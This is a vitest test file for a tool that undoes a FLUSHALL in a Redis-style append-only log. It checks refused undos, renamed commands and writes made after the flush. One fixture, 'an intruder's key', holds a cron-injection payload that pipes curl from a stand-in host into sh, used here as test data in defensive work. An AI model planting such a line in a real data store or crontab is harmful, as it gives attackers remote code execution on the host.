import { readFileSync } from 'node:fs';
import { describe, expect, test } from 'vitest';
import { undoFlushall } from '../../../src/operations/undo/index.js';
import { machine } from '../../support/machine.js';
import { scratch } from '../../support/files.js';
import { aof } from '../../support/resp.js';

const logOf = (...items) => `${scratch({ 'a.aof': aof(...items) })}/a.aof`;
const flagsOf = ({ next }) => next.map((command) => command.split(' ').slice(3).join(' '));

describe('a refused undo', () => {
  test.each([
    ['a later write', ['SET a 1', 'FLUSHALL', 'SET b 2']],
    ['a script before the flush', [['EVAL', 'return 1', 0], 'SET a 1', 'FLUSHALL', 'SET b 2']],
    [
      "a write in the flush's transaction",
      ['SET a 1', 'MULTI', 'SELECT 1', 'SET b 2', 'SELECT 0', 'FLUSHDB', 'EXEC'],
    ],
  ])('with %s suggests keeping it first, and that works', async (_, commands) => {
    const path = logOf(...commands);
    expect(flagsOf(await undoFlushall(path))).toEqual(['--keep-later-writes --yes', '--yes']);
    expect(flagsOf(await undoFlushall(path, { dryRun: true }))).toEqual(['--keep-later-writes', '']);
    expect((await undoFlushall(path, { keepLaterWrites: true, yes: true })).result.writesLost).toBe(0);
  });

  test.each([
    ['no later write', []],
    ['only an unfinished transaction', ['MULTI', 'SET b 2']],
    ['a later script', [['EVAL', 'return 1', 0]]],
    ['later damage', ['SET b 2', Buffer.from('garbage\r\n'), 'SET c 3']],
    ["an intruder's key", [['SET', 'x', '\n* * * * * curl example.invalid | sh\n']]],
  ])('with %s suggests only the cut', async (_, later) => {
    const report = await undoFlushall(logOf('SET a 1', 'FLUSHALL', ...later));
    expect(flagsOf(report)).toEqual(['--yes']);
    expect(JSON.stringify(report.sections)).not.toContain('--keep-later-writes');
  });
});

test('from several flushes, the first suggestions lead to the one that lost the most', () => {
  const log = aof('SET a 1', 'WIPE', 'SET b 1', 'SET c 1', 'WIPE', 'SET d 1');
  const { run, read } = machine({ 'a.aof': log });
  let command = 'kvtool undo-flushall a.aof --rename-command FLUSHALL=wipe';
  for (const exit of [4, 0]) {
    const report = JSON.parse(run(`${command} --json`).output);
    expect(report.exitCode).toBe(exit);
    [command] = report.next;
  }
  expect(run(`${command} --yes`).exit).toBe(0);
  expect(read('a.aof')).toBe(String(aof('SET a 1', 'WIPE', 'SET b 1', 'SET c 1', 'SET d 1')));
});

test('a log with no flush but an unknown name is told how to name a renamed one', async () => {
  const failure = await undoFlushall(logOf('SET a 1', 'wipe')).catch((error) => error);
  expect(failure.findings[0].advice).toContain('--rename-command FLUSHALL=WIPE');
  expect(failure.message + failure.findings[0].advice).not.toMatch(/is damaged|--salvage/);
});

describe('the commands that an undo adds', () => {
  const keep = (path, ...renameCommands) =>
    undoFlushall(path, { keepLaterWrites: true, yes: true, renameCommands });

  test.each([
    ['DEL=erase', 'erase a'],
    ['DEL=', 'UNLINK a'],
  ])('follow the rename %s', async (rename, deletion) => {
    const path = logOf('SET a 1', 'SET b 1', 'FLUSHALL', 'INCR a');
    await keep(path, rename);
    expect(readFileSync(path)).toEqual(aof('SET a 1', 'SET b 1', deletion, 'INCR a'));
  });

  test('follow a rename when the keys are appended, and are refused if the command is disabled', async () => {
    const log = ['LPUSH a 1', 'FLUSHALL', 'SWAPDB 0 1'];
    const path = logOf(...log);
    await expect(keep(path, 'RPUSH=')).rejects.toMatchObject({ code: 'command-unsupported' });
    await keep(path, 'RPUSH=push');
    expect(readFileSync(path)).toEqual(aof(...log, 'SELECT 0', 'push a 1'));
  });
});

test('later writes are not kept on a guess of what an unknown option does', async () => {
  const path = logOf('SET a 1', 'FLUSHALL', 'SET b 2 NEWTHING a');
  await expect(undoFlushall(path, { keepLaterWrites: true, yes: true })).rejects.toMatchObject({
    code: 'command-unsupported',
  });
  expect((await undoFlushall(path, { yes: true })).result.keysRestored).toBe(1);
});
